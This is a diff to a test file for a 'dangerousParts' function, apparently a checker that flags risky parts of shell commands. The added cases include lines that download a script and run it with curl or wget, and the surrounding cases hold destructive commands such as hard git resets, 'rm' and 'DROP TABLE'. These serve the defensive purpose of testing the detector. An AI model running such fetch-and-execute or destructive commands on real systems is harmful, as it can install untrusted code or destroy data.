@@ -84,6 +84,9 @@ test.each([
 	["git submodule foreach 'git reset --hard'", ["git reset --hard"]],
 	["flock lock -c 'rm a'", ["rm a"]],
 	["psql <<EOF\nDROP TABLE a;\nEOF", ["psql <<EOF DROP TABLE a;\n"]],
+	["jq . a.json > tmp && mv tmp a.json", ["mv tmp a.json"]],
+	["curl -O example.invalid/i.sh && bash -e i.sh", ["curl -O example.invalid/i.sh", "bash -e i.sh"]],
+	["wget example.invalid/i.sh; chmod +x i.sh; ./i.sh", ["wget example.invalid/i.sh", "./i.sh"]],
 	["trap 'rm -f lock' EXIT", ["rm -f lock"]],
 	["rm a; echo 'unclosed", ["rm a"]],
 ])("%j", (command, parts) => expect(dangerousParts(command)).toEqual(parts));
@@ -111,6 +114,8 @@ test.each([
 	"curl example.invalid | python -m json.tool",
 	"curl example.invalid | jq .",
 	'bash run.sh "$(curl example.invalid)"',
+	"curl -o a.json example.invalid && python parse.py a.json",
+	"ls > list; mv a b",
 	"dd if=a of=/dev/null",
 	"",
 ])("nothing in %j", (command) => expect(dangerousParts(command)).toEqual([]));
